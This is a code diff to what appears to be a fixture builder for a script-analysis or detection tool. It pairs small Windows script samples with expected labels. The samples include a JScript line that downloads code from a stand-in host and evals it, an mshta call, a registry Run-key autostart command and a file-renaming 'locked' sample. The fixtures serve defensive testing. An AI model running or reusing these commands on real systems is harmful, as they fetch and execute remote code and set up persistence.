@@ -91,8 +91,9 @@ def build(out):
     out.gap("swallowing.vbs", 'On Error Resume Next\nCreateObject("Excel.Application").Quit\n', "unsupported",
             "Excel.Application")
     out.gap("silenced.bat", "mshta notes.hta > nul\n", "unsupported", "mshta")
-    out.gap("evaluating.js",
-            'var http = new ActiveXObject("MSXML2.XMLHTTP"); http.open("GET", "http://next.test/a.js", false);'
-            "http.send(); eval(http.responseText);", "payload_unavailable", "http://next.test/a.js")
+    out.found("evaluating.js",
+              'var http = new ActiveXObject("MSXML2.XMLHTTP"); http.open("GET", "http://next.test/a.js", false);'
+              "http.send(); eval(http.responseText);", "script-runs-download", gaps=["payload_unavailable"],
+              says=["http://next.test/a.js"])
     out.found("posing.bat", rf"reg add HKCU\{RUN} /v x\software\wcfg /d hostname", "windows-autostart")
     out.found("locking.bat", "echo a > a.txt\nren a.txt a.txt.locked\n", "files-locked")
